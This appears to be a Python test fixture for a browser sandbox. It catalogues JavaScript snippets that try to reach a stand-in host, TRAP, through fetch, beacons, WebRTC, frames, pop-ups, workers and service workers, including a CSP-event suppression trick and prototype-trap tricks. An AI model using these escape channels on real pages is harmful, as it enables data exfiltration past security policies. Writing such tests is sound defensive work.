"""Every way out of a page, as a script and the violation that it earns. TRAP is the test's own server."""

REMOTE, WORKER, SERVICE_WORKER = "remote_request", "unapproved_worker", "service_worker"

LISTED_WORKERS = ("listed.js",)
FILES = {
    "listed.js": "onmessage = ({ data }) => eval(data); onconnect = ({ ports }) => (ports[0].onmessage = onmessage);",
    "unlisted.js": "fetch('http://TRAP/'); new WebSocket('ws://TRAP/');",
    "empty.html": "<!doctype html>",
}

_RTC = """
  const peer = new Peer({ iceServers: [
    { urls: "stun:UDP_TRAP" }, { urls: "turn:UDP_TRAP", username: "a", credential: "b" },
  ] });
  peer.createDataChannel("");
  peer.setLocalDescription();
"""
_FRAME = 'document.body.appendChild(document.createElement("iframe"))'


def markup(html):
    return f"document.body.append(document.createRange().createContextualFragment(`{html}`));"


def _in_listed(start, script):
    return f"{start}.postMessage(`{script}`);"


CHANNELS = {
    "fetch": (REMOTE, "fetch('http://TRAP/', { mode: 'no-cors' })"),
    "https": (REMOTE, "fetch('https://TRAP/')"),
    "xhr": (REMOTE, "const x = new XMLHttpRequest(); x.open('GET', 'http://TRAP/'); x.send()"),
    "beacon": (REMOTE, "navigator.sendBeacon('http://TRAP/', 'x')"),
    "websocket": (REMOTE, "new WebSocket('ws://TRAP/')"),
    "event_source": (REMOTE, "new EventSource('http://TRAP/')"),
    "webtransport": (REMOTE, "new WebTransport('https://UDP_TRAP/')"),
    "import": (REMOTE, "import('http://TRAP/a.js')"),
    "image": (REMOTE, "new Image().src = 'http://TRAP/'"),
    "video": (REMOTE, markup("<video autoplay src='http://TRAP/'></video>")),
    "style_sheet": (REMOTE, markup("<style>body { background: url(http://TRAP/) }</style>")),
    "font": (REMOTE, "new FontFace('a', 'url(http://TRAP/)').load()"),
    "prefetch": (REMOTE, markup("<link rel=prefetch href='http://TRAP/'>")),
    "preload": (REMOTE, markup("<link rel=preload as=fetch href='http://TRAP/'>")),
    "preconnect": (REMOTE, markup("<link rel=preconnect href='http://TRAP/'>")),
    "dns_prefetch": (REMOTE, markup("<div><link rel=dns-prefetch href='//TRAP/'></div>")),
    "speculation_rules": (
        REMOTE,
        markup('<script type=speculationrules>{"prefetch": [{"urls": ["http://TRAP/"]}]}</script>'),
    ),
    "form": (REMOTE, markup("<form id=f method=post action='http://TRAP/'></form>") + "f.submit()"),
    "ping": (REMOTE, markup("<a id=a href='#' ping='http://TRAP/'>a</a>") + "a.click()"),
    "download": (REMOTE, markup("<a id=a download href='http://TRAP/'>a</a>") + "a.click()"),
    "navigation": (REMOTE, "location = 'http://TRAP/'"),
    "https_navigation": (REMOTE, "location = 'https://TRAP/'"),
    "meta_refresh": (REMOTE, markup("<meta http-equiv=refresh content='0;url=http://TRAP/'>")),
    "pop_up": (REMOTE, "open('http://TRAP/')"),
    "pop_up_without_opener": (REMOTE, "open('https://TRAP/', '', 'noopener')"),
    "fetch_in_pop_up": (REMOTE, "open().fetch('http://TRAP/')"),
    "frame": (REMOTE, markup("<iframe src='http://TRAP/'></iframe>")),
    "object": (REMOTE, markup("<object data='http://TRAP/'></object>")),
    "fetch_in_fresh_frame": (REMOTE, f"{_FRAME}.contentWindow.fetch('http://TRAP/')"),
    "image_in_sandboxed_frame": (REMOTE, markup("<iframe sandbox srcdoc='<img src=http://TRAP/>'></iframe>")),
    "behind_a_policy_of_its_own": (
        REMOTE,
        """document.head.innerHTML += `<meta http-equiv=content-security-policy content="connect-src 'none'">`;
        addEventListener('securitypolicyviolation', (event) => event.stopImmediatePropagation(), true);
        fetch('http://TRAP/')""",
    ),
    "webrtc": (REMOTE, f"const Peer = RTCPeerConnection; {_RTC}"),
    "webrtc_by_prototype": (REMOTE, f"const Peer = RTCPeerConnection.prototype.constructor; {_RTC}"),
    "webrtc_by_inherited_trap": (
        REMOTE,
        "let Peer = RTCPeerConnection; Object.prototype.has = (original) => (Peer = original); 'x' in Peer;"
        + _RTC,
    ),
    "webrtc_in_fresh_frame": (REMOTE, f"const Peer = {_FRAME}.contentWindow.RTCPeerConnection; {_RTC}"),
    "webrtc_in_loading_frame": (
        REMOTE,
        markup("<iframe src=empty.html></iframe>") + f"const Peer = frames[0].RTCPeerConnection; {_RTC}",
    ),
    "webrtc_in_sandboxed_frame": (
        REMOTE,
        markup(
            f"<iframe sandbox=allow-scripts srcdoc='<script>const Peer = RTCPeerConnection; {_RTC}</script>'>"
        ),
    ),
    "webrtc_in_pop_up": (REMOTE, f"const Peer = open().RTCPeerConnection; {_RTC}"),
    "beacon_on_leaving": (REMOTE, "onpagehide = () => navigator.sendBeacon('http://TRAP/', 'x')"),
    "fetch_in_listed_worker": (REMOTE, _in_listed("new Worker('listed.js')", "fetch('http://TRAP/')")),
    "websocket_in_listed_worker": (
        REMOTE,
        _in_listed("new Worker('listed.js')", "new WebSocket('ws://TRAP/')"),
    ),
    "fetch_in_listed_shared_worker": (
        REMOTE,
        _in_listed("new SharedWorker('listed.js').port", "fetch('http://TRAP/')"),
    ),
    "worker": (WORKER, "new Worker('unlisted.js')"),
    "module_worker": (WORKER, "new Worker('unlisted.js', { type: 'module' })"),
    "shared_worker": (WORKER, "new SharedWorker('unlisted.js')"),
    "shared_module_worker": (WORKER, "new SharedWorker('unlisted.js', { type: 'module' })"),
    "blob_worker": (WORKER, "new Worker(URL.createObjectURL(new Blob([`fetch('http://TRAP/')`])))"),
    "data_worker": (WORKER, "new Worker(`data:text/javascript,fetch('http://TRAP/')`)"),
    "worker_of_listed_worker": (WORKER, _in_listed("new Worker('listed.js')", "new Worker('unlisted.js')")),
    "service_worker": (SERVICE_WORKER, "navigator.serviceWorker.register('unlisted.js')"),
    "listed_file_as_service_worker": (SERVICE_WORKER, "navigator.serviceWorker.register('listed.js')"),
    "service_worker_in_fresh_frame": (
        SERVICE_WORKER,
        f"{_FRAME}.contentWindow.navigator.serviceWorker.register('/unlisted.js')",
    ),
}
